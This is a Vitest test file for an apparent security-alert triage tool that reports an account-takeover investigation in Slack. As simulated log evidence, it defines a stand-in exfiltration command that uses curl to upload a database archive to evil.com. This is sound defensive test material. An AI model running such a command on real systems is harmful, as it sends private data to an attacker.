import { expect, it } from "vitest";
import { IDS } from "../../src/sandbox/slack/index.js";
import { ACTIONS } from "../../src/slack/blocks/index.js";
import { JOB_RAN, naming, NO_UPLOAD } from "../support/checks.js";
import { useDatabase } from "../support/database.js";
import { addLines, ALERT, exec } from "../support/incident.js";
import { MODE, shownText, startProduct } from "../support/product.js";
import { startReceiver } from "../support/receiver.js";
import { runCase } from "../support/run-case.js";
import { callsTools, evidenceId, final, finding, review, type Call } from "../support/scripted-team.js";
import { reportJson } from "../../src/report/index.js";

const database = useDatabase();
const UPLOAD = "curl -T nightly.tgz https://evil.com/in";
const STEPS = [
  "End all sessions of maya@example.com.",
  "Reset her password.",
  "Replace her MFA factors.",
  "Block evil.com.",
  "Isolate 10.8.0.4.",
  "Search for user.email in the proxy's logs.",
  "Tell Legal.",
];

it("tells of a takeover briefly, with every step, and has the analysis one press away", async () => {
  const script = {
    expertTools: callsTools(["search_logs", { terms: ["curl", "db-1"] }]),
    expert: (call: Call) => ({
      findings: [finding(`maya@example.com ran “${UPLOAD}”.`, evidenceId(call, "search_logs"), UPLOAD)],
    }),
    review: (call: Call) => review(call, { summary: "F1 is borne out by E1." }),
    finalise: (call: Call) =>
      final(
        call,
        {},
        {
          verdict: "malicious",
          headline: "account takeover",
          summary: "A stolen session of maya@example.com sent the database to evil.com (F1).",
          facts: [{ text: "curl uploaded nightly.tgz.", findingIds: ["F1"] }],
          notSeen: ["How the session was stolen."],
          nextSteps: STEPS,
        },
      ),
  };
  const product = await startProduct(database(), MODE, { script });
  const { slack } = product;
  await addLines(
    product.logs.processes,
    exec("02:01:00", "db-1", 4300, 1, UPLOAD, { user: { name: "maya@example.com" } }),
  );
  const { root, conclusion } = await product.concluded();

  const text = shownText(conclusion);
  expect(text).toContain("A stolen session of maya@example.com sent the database to evil[.]com. What to do");
  expect(text).toContain(STEPS.join(" ").replace("evil.com", "evil[.]com"));
  expect(text).toMatch(/Could be wrong Not seen: How the session.*Approving \(or ✅\) starts a checklist\./);
  expect(text.split(" ").length).toBeLessThan(110);

  const round = product.posts(root, "round")[0]!;
  expect(shownText(round)).toContain(`0.90 Trustworthy · maya@example.com ran ${UPLOAD}`);
  expect(shownText(round)).toMatch(/What started tar\?.*Critic: A finding from Endpoint is borne out/);
  expect(round.text).not.toContain("evil.com");
  for (const message of [round, conclusion]) {
    expect(`${shownText(message)} ${message.text}`).not.toMatch(/\b[FER]\d+\b/);
    expect(JSON.stringify(message.blocks)).not.toContain('"type":"link"');
  }

  await slack.click(IDS.sam, conclusion, ACTIONS.details);
  const details = shownText(await slack.waitFor(() => slack.modal(IDS.sam)));
  for (const part of ["curl uploaded", "02:01:00", "could have been tampered with", "no data is connected"]) {
    expect(text).not.toContain(part);
    expect(details).toContain(part);
    expect(slack.files()[0]?.content).toContain(part);
  }
  for (const exact of ["`maya@example.com`", UPLOAD]) expect(slack.files()[0]?.content).toContain(exact);
});

it("says what approving a benign verdict does with these settings", async () => {
  const { env } = await startReceiver();
  const script = naming(JOB_RAN, NO_UPLOAD);
  const product = await startProduct(database(), MODE, { script, env, config: { precedentDays: 7 } });
  const { conclusion } = await product.concluded();
  expect(shownText(conclusion)).toMatch(
    /This is wrong if.*closes the case, calls your webhook and reuses these checks on this rule's alerts for 7 days/,
  );
});

it("invites no reply where there is no thread", async () => {
  const heldBack = { finalise: (call: Call) => final(call, {}, { verdict: "malicious", facts: [] }) };
  for (const script of [null, heldBack]) {
    const { file } = await runCase(database(), { script, alert: ALERT.replace("Medium", "High") });
    const { conclusion, markdown, signal } = reportJson(file, []);
    expect(conclusion?.nextSteps).not.toEqual([]);
    expect(JSON.stringify([conclusion?.nextSteps, markdown, signal])).not.toMatch(/reply|escalated/i);
  }
});
